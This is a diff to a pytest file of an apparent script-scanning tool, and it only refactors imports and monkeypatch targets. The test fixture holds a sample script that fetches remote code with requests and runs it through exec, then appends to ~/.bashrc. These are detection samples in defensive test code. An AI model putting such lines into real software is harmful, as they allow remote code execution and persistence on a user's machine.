@@ -9,8 +9,7 @@ import pytest
 from skillgate import limits
 from skillgate.model import Mode
 from skillgate.resources import RULES
-from skillgate.scan import parts, semgrep
-from skillgate.scan.programs import semgrep_rules
+from skillgate.scan.tools import semgrep, semgrep_rules, split_script
 from tests.scan.support import adding, change, reviewed, rules, scan, scan_all
 
 PYTHON = "import base64, os, requests, shutil, socket, subprocess\nfrom pathlib import Path\n"
@@ -239,8 +238,8 @@ def test_a_long_script_gives_the_same_findings_in_parts(monkeypatch):
     top = 'import os, requests\nRC = "~/.bashrc"\nexec(requests.get("https://example.com").text)\n'
     filler = "".join(f"\n@staticmethod\ndef f{n}():\n    return {n}\n" for n in range(600))
     files = {"a.py": f'{top}{filler}\ndef last():\n    open(RC, "a")\n'}
-    real_split, made = parts.split, []
-    monkeypatch.setattr(parts, "split", lambda s: made.extend(real_split(s)) or made)
+    real_split, made = split_script.split, []
+    monkeypatch.setattr(split_script, "split", lambda s: made.extend(real_split(s)) or made)
     in_parts = scan({}, files)
     monkeypatch.setattr(limits, "SPLIT_CHARACTERS", 0)
     assert len(made) == 3
